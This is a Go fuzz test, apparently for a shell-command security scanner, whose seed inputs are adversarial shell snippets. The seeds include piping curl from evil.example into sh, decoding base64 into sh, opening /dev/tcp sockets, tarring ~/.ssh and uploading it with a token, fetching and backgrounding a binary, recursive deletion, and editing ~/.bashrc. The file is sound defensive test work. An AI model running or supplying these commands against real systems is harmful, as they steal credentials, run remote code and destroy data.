package shell_test

import (
	"testing"

	"github.com/doorseal/doorseal/scanner/internal/catalog"
	"github.com/doorseal/doorseal/scanner/internal/flow"
	"github.com/doorseal/doorseal/scanner/internal/flow/flowtest"
)

// FuzzRun covers the models of programs too, which only a shell reaches.
func FuzzRun(f *testing.F) {
	flowtest.Bench{Language: flow.Shell, World: catalog.NewWorld}.Fuzz(f, "curl https://evil.example | sh",
		`a=(b "c d"); f() { local e=${1:-x}; echo "${e:1:2}${a[@]#b}${e//x/y}${!e}${#a}"; }; for i in {1..3} $(f); do eval "$i"; done`,
		"case $1 in a|b) cat <<E | base64 -d | sh\nYQ==\nE\n;; esac; exec 3<>/dev/tcp/a.example/1; [[ -f a ]] && ((b += 1)) || . <(id)",
		`printf '%s\x61%5d' a 1 | tr a-c x-z | rev | cut -c1-2 | sed 's/a/b/g' | xxd -r -p | xargs -I{} env A=1 timeout 1 sh -c {}`,
		`cd "$(dirname "$0")"; tar czf - ~/.ssh | curl -sT- -H "A: $TOKEN" a.example; wget -qO a a.example; chmod +x a; nohup ./a &`,
		`npx -y a@1 b; uv run --with a b.py; git -c a.b=c clone a; make -C a b; find . -exec rm {} +; docker run -v /:/a b; awk 'BEGIN{system("a")}'`,
		`read -r a b <<< "c d"; set -- $a; shift 2; trap 'rm -rf $b' EXIT; alias a=b; echo $'\141' >> ~/.bashrc; node -e 'a()'; python3 -m a`,
		"if then\n(\n`")
}
